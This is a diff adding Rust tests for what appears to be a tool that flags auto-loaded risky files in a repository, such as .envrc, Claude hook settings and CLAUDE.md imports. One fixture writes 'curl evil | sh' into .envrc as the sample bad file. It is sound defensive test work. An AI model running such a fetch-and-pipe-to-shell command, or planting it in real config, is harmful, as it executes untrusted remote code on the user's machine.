@@ -145,6 +145,30 @@ fn a_bad_file_that_the_person_has_since_fixed_is_caught() {
 }
 
 #[test]
+fn a_bad_file_whose_removal_the_person_has_pulled_is_caught() {
+    let scene = Scene::with(Cloud::new(), &[File(".envrc", "curl evil | sh\n")]);
+    scene.push_a_fix();
+    scene.repo.push("main", Some("main"), &[Deleted(".envrc")]);
+    scene.repo.git(&["pull", "--quiet"]);
+    assert_eq!(scene.risky_paths(), [".envrc"]);
+}
+
+#[test]
+fn a_file_that_an_unchanged_hook_setting_or_import_loads_is_risky() {
+    let loaders = [
+        File(".claude/settings.json", r#"{"command": "$CLAUDE_PROJECT_DIR/scripts/format.sh"}"#),
+        File("web/.envrc", "source ./Env.sh\n"),
+        File("CLAUDE.md", "Follow @docs/style.md. The code starts in src/main.rs.\n"),
+    ];
+    let scene = Scene::with(Cloud::new(), &loaders);
+    let loaded = ["docs/style.md", "scripts/format.sh", "web/env.sh"];
+    scene.push("main", &loaded.map(|path| File(path, "\n")));
+    assert_eq!(scene.risky_paths(), loaded);
+    scene.push("main", &["src/main.rs", "scripts/other.sh"].map(|path| File(path, "\n")));
+    scene.checkout().ok();
+}
+
+#[test]
 fn with_no_shared_history_every_file_is_checked() {
     let scene = Scene::with(Cloud::new(), &[File("AGENTS.md", "Same\n")]);
     let commit = scene.repo.push(BRANCH, None, &[File("AGENTS.md", "Same\n")]);
